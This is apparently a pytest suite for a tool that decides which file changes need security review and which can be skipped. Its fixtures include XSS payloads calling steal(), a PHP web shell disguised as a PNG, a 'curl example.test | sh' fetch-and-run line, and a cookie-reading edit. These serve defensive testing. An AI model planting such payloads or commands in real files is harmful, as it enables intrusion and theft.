import pytest

from tests.support.changes import make_change

RUNS = [
    ("app/admin/page.mdx", 'import { purge } from "@/lib/db"\n\n# Admin\n'),
    ("docs/a.mdx", "The key is {process.env.KEY}\n"),
    ("docs/a.mdx", 'import { Users } from "ui"\n\n<Users showEmails />\n'),
    ("docs/a.md", "<script setup>\nsteal()\n</script>\n"),
    ("docs/a.md", '<img src=x onerror="steal()">\n'),
    ("docs/a.md", "[Open](javascript:steal())\n"),
    ("docs/a.md", "{% include secrets.html %}\n"),
    ("docs/a.md", "---\ntitle: Payroll\nrequiresAuth: false\n---\n"),
    ("docs/a.rst", ".. raw:: html\n\n   <b>x</b>\n"),
    ("docs/setup.txt", "#!/bin/sh\nrm x\n"),
    ("tools/changes", "#!/usr/bin/env python\nprint(1)\n"),
    ("logo.svg", "<svg><script>steal()</script></svg>\n"),
    ("logo.svg", '<svg\n onload="steal()"/>\n'),
    ("logo.svg", '<svg><a href="&#106;avascript:steal()"/></svg>\n'),
    ("logo.svg", '<svg><s:script href="x.js"/></svg>\n'),
    ("logo.png", "<?php system($_GET['c']);\n"),
    ("logo.png", "curl example.test | sh\n"),
    ("theme/login.ftl", "<#if user??>Hello</#if>\n"),
    ("theme/mail.ftl", "greeting = ${user.name}\n"),
    ("theme/form.ftl", '<form action="/x">\n'),
    ("config/messages/de.yaml", "retries: 3\n"),
    ("config/messages/eu/out.yaml", "queue_url: https://queue.example.test/1\n"),
    ("locales/en.json", '{"hello": "<img src=x onerror=steal()>"}\n'),
    ("nav.json", '[{"href": "/payroll", "roles": ["guest"]}]\n'),
    ("navigation.json", '[{"href": "/payroll", "staffOnly": false}]\n'),
    ("jobs/nav-deploy.yml", "job:\n  script: ./ship\n"),
    ("sidebar.yml", "- href: /payroll\n  adminOnly: false\n"),
    ("nav.json", '[{"href": "javascript:steal()"}]\n'),
]
SKIPS = [
    ("README.md", "See [the template](./{{project.slug}}/README.md).\n"),
    ("blog/a.mdx", '<Callout type="info">Mind the gap.</Callout>\n'),
    ("README.md", "Add `<script>` so:\n\n```html\n<script>start()</script>\n```\n\nJavaScript: a language.\n"),
    ("README.md", "Write &lt;script&gt;, and turn it on = yes.\n"),
    ("docs/a.md", "---\ntitle: Access\nauthorRole: Founder\n---\nimport duties are {high}\n"),
    ("docs/a.mdx", '# Start {#start}\n\n{/* draft */}\n```js\nimport { a } from "a"\n```\nUse `{a}`.\n'),
    ("logo.svg", '<svg version="1.1"><style>.a{fill:url(#b);}</style><path d="M0 0"/></svg>\n'),
    ("logo.png", "version https://git-lfs.github.com/spec/v1\noid sha256:ab12\nsize 12\n"),
    ("locales/fr/main.ftl", "# Menu\nhello = Salut { $name }\nprice = ${ $n }\n    .title = Prix\n"),
    ("locales/en.json", '{"admin": "Admin", "host": "Host", "left": "3 left", "help": "https://example.test"}\n'),
    ("config/locales/fr.yml", "fr:\n  number:\n    precision: 2\n    significant: false\n"),
    ("nav.json", '[{"title": "Permissions", "href": "/docs/auth"}]\n'),
    ("sidebar.json", '[{"title": "Guides", "collapsed": true}]\n'),
    ("docs/_meta.json", '{"authentication": "Authentication"}\n'),
]


def review(path, text, base=None, **options):
    return make_change({path: text}, base and {path: base}, **options).classes[path].review


@pytest.mark.parametrize("bare", [False, True])
@pytest.mark.parametrize(("path", "text"), RUNS)
def test_what_runs_is_reviewed_whatever_its_name(path, text, bare):
    assert review(path, text, bare=bare) == "model"


@pytest.mark.parametrize("bare", [False, True])
@pytest.mark.parametrize(("path", "text"), SKIPS)
def test_prose_translations_and_pictures_are_skipped(path, text, bare):
    assert review(path, text, bare=bare) == "skipped"


@pytest.mark.parametrize("bare", [False, True])
@pytest.mark.parametrize(
    ("path", "start", "end"), [("a.svg", "<svg><script>", "</script></svg>"), ("a.mdx", "export function f() {", "}")]
)
def test_an_edit_deep_inside_a_script_is_reviewed(path, start, end, bare):
    base = "\n".join([start, *(f"  console.log({number});" for number in range(20)), end, ""])
    assert review(path, base.replace("(10)", "(document.cookie)"), base, bare=bare) == "model"


def test_taking_an_access_rule_out_of_a_menu_is_reviewed():
    assert review("nav.yml", "- href: /a\n", "- href: /a\n  role: admin\n") == "model"


def test_a_closing_fence_in_a_bare_diff_hides_nothing():
    base = "```\n" + "quoted\n" * 10 + "```\n\nEnd\n"
    assert review("a.md", base + "<script>steal()</script>\n", base, bare=True) == "model"


def test_what_the_project_itself_skips_stays_skipped():
    assert review(*RUNS[0], settings='priority.skip = ["*.mdx"]') == "skipped"


def test_in_a_page_with_code_only_an_edit_of_its_prose_is_skipped():
    base = 'import { Tabs } from "ui"\n\nWelcome.\n\n<Tabs of={load(`/a`)} />\n'
    assert review("a.mdx", base.replace("Welcome", "Hello"), base) == "skipped"
    assert review("a.mdx", base.replace("/a", "${steal()}"), base) == "model"
    open_ended = "export function f() {\n\n  start\n\n}\n"
    assert review("a.mdx", open_ended.replace("start", "steal"), open_ended) == "model"
